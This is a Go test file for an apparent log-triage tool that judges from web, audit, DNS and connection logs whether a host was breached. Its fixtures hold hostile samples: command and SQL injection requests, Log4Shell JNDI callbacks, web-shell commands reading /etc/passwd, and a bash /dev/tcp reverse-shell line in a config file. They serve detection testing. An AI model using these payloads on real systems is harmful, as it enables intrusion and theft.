package triage

import (
	"fmt"
	"net/netip"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

// besideCleanLogins analyses files with a login log that would clear the host by itself.
func besideCleanLogins(t *testing.T, files map[string]string) *Analysis {
	t.Helper()
	files["auth.log"] = "Mar 10 09:00:00 h sshd[6]: Accepted publickey for bo from 10.0.0.4 port 1 ssh2\n"
	return analyze(t, loose(t, files))
}

// flood has more requests than are kept of one kind. The layout takes a number.
func flood(count int, layout string) string {
	var log strings.Builder
	line := requestsAt("19:00:00 198.51.100.7 " + layout)
	for i := range count {
		log.WriteString(strings.Replace(line, "NUMBER", fmt.Sprint(i), 1))
	}
	return log.String()
}

func TestAFloodOfRequestsNeverHidesAnAttack(t *testing.T) {
	injected := requestsAt(
		"20:00:00 203.0.113.9 GET /trace.php?to=192.0.2.1;id 200 200",
		"20:00:10 203.0.113.9 GET /trace.php?to=192.0.2.1;cat+/etc/passwd 200 4000",
		"20:00:20 203.0.113.9 GET /trace.php?to=192.0.2.1;ls+-la+/ 200 1400")
	junk := flood(40_001, "GET /find?q=NUMBER'+or+'1'='1 200 9")
	for name, c := range map[string]struct {
		log     string
		verdict finding.Verdict
		note    string
	}{
		"junk alone":            {junk, finding.NoEvidence, "1 web request with lesser attacks"},
		"junk, then commands":   {junk + injected, finding.Suspicious, "lesser attacks"},
		"too many commands":     {flood(40_000, "GET /find?q=NUMBER;id 200 9") + injected, finding.Insufficient, "3 web requests that may have run code"},
		"too many that miss":    {flood(40_002, "GET /?q=${jndi:ldap://hNUMBER.example/a} 404 9"), finding.Insufficient, "connection back to the attacker after 2"},
		"many pages":            {flood(50_001, "GET /pNUMBER.php 200 9"), finding.NoEvidence, "web clients and pages with the fewest requests"},
		"a shell in many pages": {requestsAt("18:00:00 203.0.113.9 GET /k.php?cmd=cat+/etc/passwd 200 900") + flood(50_001, "GET /pNUMBER.php 200 9"), finding.Suspicious, "with the fewest requests"},
		"many uploaded pages": {
			requestsAt("19:00:00 198.51.100.7 POST /form 200 9") + flood(50_001, "GET /pNUMBER.php 200 9"), finding.Insufficient, "may have been uploaded",
		},
	} {
		analysis := besideCleanLogins(t, map[string]string{"access.log": c.log})
		assert.Equal(t, c.verdict, analysis.Verdict, name)
		assert.Contains(t, strings.Join(analysis.Assumptions, "\n"), c.note, name)
	}
}

func TestManyAddressesDoNotMakeAShellPartOfTheSite(t *testing.T) {
	fromEach := func(first int, request string) (log string) {
		for i := range 6 {
			log += requestsAt(fmt.Sprintf("19:0%d:00 198.51.100.%d %s", i, first+i, request))
		}
		return log
	}
	commands := func(page string) string {
		return requestsAt("20:00:00 198.51.100.1 GET "+page+"?cmd=uname+-a 200 90", "20:00:10 198.51.100.2 GET "+page+"?cmd=cat+/etc/passwd 200 4000")
	}
	for name, c := range map[string]struct {
		log     string
		verdict finding.Verdict
	}{
		"among uploads":              {fromEach(11, "GET /uploads/k.php 200 2") + commands("/uploads/k.php"), finding.Compromised},
		"its users send commands":    {fromEach(1, "GET /lib/k.php 200 2") + commands("/lib/k.php"), finding.Compromised},
		"each address has a command": {fromEach(11, "GET /lib/k.php?cmd=ls+-la 200 700") + commands("/lib/k.php"), finding.Compromised},
		"a page of the site":         {fromEach(11, "GET /shop.php?sort=id 200 700") + commands("/shop.php"), finding.NoEvidence},
		"a page that only scanners try": {
			fromEach(11, "GET /old.php?cmd=ls+-la 200 700") + requestsAt("20:00:00 198.51.100.1 GET /old.php?cmd=uname+-a 200 702"), finding.NoEvidence,
		},
	} {
		assert.Equal(t, c.verdict, besideCleanLogins(t, map[string]string{"access.log": c.log}).Verdict, name)
	}
}

const attackTime = 1710100800 // 20:00:00

// auditedConnection is one that a daemon made some seconds after attackTime.
func auditedConnection(after, uid int, program, destination string) string {
	to := netip.MustParseAddrPort(destination)
	stamp := fmt.Sprintf("msg=audit(%d.100:%d):", attackTime+after, 5000+after)
	return fmt.Sprintf("type=SYSCALL %s arch=c000003e syscall=42 success=yes exit=0 ppid=1 pid=%d auid=4294967295 uid=%d euid=%[3]d tty=(none) ses=4294967295 exe=%q\n",
		stamp, 5000+after, uid, program) + fmt.Sprintf("type=SOCKADDR %s saddr=0200%04X%X0000000000000000\n", stamp, to.Port(), to.Addr().AsSlice())
}

func TestOnlyAContactThatTheRequestExplainsIsACallback(t *testing.T) {
	flow := func(destination string) string {
		to := netip.MustParseAddrPort(destination)
		return fmt.Sprintf(`{"ts":%d.5,"uid":"C1","id.orig_h":"10.0.0.5","id.orig_p":40001,"id.resp_h":"%s","id.resp_p":%d,"proto":"tcp","conn_state":"SF"}`+"\n", attackTime+2, to.Addr(), to.Port())
	}
	lookup := func(after int, name string) string {
		return fmt.Sprintf(`{"ts":%d.5,"uid":"C1","id.orig_h":"10.0.0.5","id.orig_p":40001,"id.resp_h":"10.0.0.2","id.resp_p":53,"proto":"udp","query":%q,"qtype_name":"A"}`+"\n", attackTime+after, name)
	}
	const (
		fetch, jndi       = "/a?b=;curl+http://198.51.100.80/x 404", "/?b=${jndi:ldap://198.51.100.80:1389/a} 404"
		php, java, python = "/usr/sbin/php-fpm8.2", "/usr/bin/java", "/usr/bin/python3"
		grave, odd, none  = finding.Compromised, finding.Suspicious, finding.NoEvidence
	)
	for name, c := range map[string]struct {
		request, file, text string
		verdict             finding.Verdict
	}{
		"the web server fetches":      {fetch, "audit.log", auditedConnection(1, 33, php, "198.51.100.80:80"), grave},
		"root's Java calls out":       {jndi, "audit.log", auditedConnection(1, 0, java, "198.51.100.80:1389"), grave},
		"an unknown program fetches":  {fetch, "audit.log", auditedConnection(1, 0, "/opt/agent", "198.51.100.80:80"), odd},
		"another port":                {fetch, "audit.log", auditedConnection(1, 33, php, "198.51.100.80:5432"), none},
		"a host that was in use":      {fetch, "audit.log", auditedConnection(-900, 0, "/opt/agent", "198.51.100.80:443") + auditedConnection(1, 33, php, "198.51.100.80:80"), none},
		"a public resolver":           {"/a?b=;curl+http://1.1.1.1/ 404", "audit.log", auditedConnection(1, 33, php, "1.1.1.1:443"), none},
		"the clock's daemon":          {"/a?b=;ping+-c1+198.51.100.80 404", "audit.log", auditedConnection(60, 0, "/usr/sbin/ntpd", "198.51.100.80:123"), none},
		"root's daemon to the client": {fetch, "audit.log", auditedConnection(9, 0, python, "203.0.113.9:443"), none},
		"the server, after a daemon":  {fetch, "audit.log", auditedConnection(1, 0, python, "203.0.113.9:443") + auditedConnection(3, 33, php, "203.0.113.9:4444"), grave},
		"a flow that fetches":         {fetch, "conn.log", flow("198.51.100.80:80"), grave},
		"mail to the client":          {jndi, "conn.log", flow("203.0.113.9:25"), none},
		"a flow after a 404":          {"/a?b=;id 404", "conn.log", flow("203.0.113.9:443"), none},
		"a lookup at once":            {"/a?b=;nslookup+k.collect.example 200", "dns.log", lookup(1, "k.collect.example"), grave},
		"a log analyser's lookup":     {"/a?b=;nslookup+k.collect.example 200", "dns.log", lookup(70, "k.collect.example"), odd},
		"a lookup of its mail server": {"/a?b=;nslookup+collect.example 200", "dns.log", lookup(1, "mx.collect.example"), none},
		"a reverse lookup":            {fetch, "dns.log", lookup(1, "9.113.0.203.in-addr.arpa"), none},
	} {
		analysis := besideCleanLogins(t, map[string]string{"access.log": requestsAt("20:00:00 203.0.113.9 GET " + c.request + " 5"), c.file: c.text})
		assert.Equal(t, c.verdict, analysis.Verdict, name)
		if c.verdict == odd {
			assert.NotContains(t, analysis.Summary, "root", name)
		}
	}
}

func TestRepeatingALaunchedCommandDoesNotHideIt(t *testing.T) {
	result := webHost(t, "-- both /etc/agent/agent.conf at=20:00 --\n"+strings.Repeat("command = bash -i >& /dev/tcp/198.51.100.80/4444 0>&1\n", 12))
	assert.Contains(t, titles(result, finding.Medium), "Setting that starts suspect code: /etc/agent/agent.conf")
}

func TestSudoersThatIncludesTooMuchIsAGap(t *testing.T) {
	var included strings.Builder
	for i := range 300 {
		fmt.Fprintf(&included, "-- both /opt/rights/r%d --\n# none\n", i)
	}
	result := webHost(t, "-- both /etc/sudoers --\n@includedir /opt/rights\n"+included.String())
	assert.Equal(t, finding.Insufficient, result.Verdict)
	assert.Contains(t, result.Assumptions, "sudoers includes too many files, and not all were read.")
}
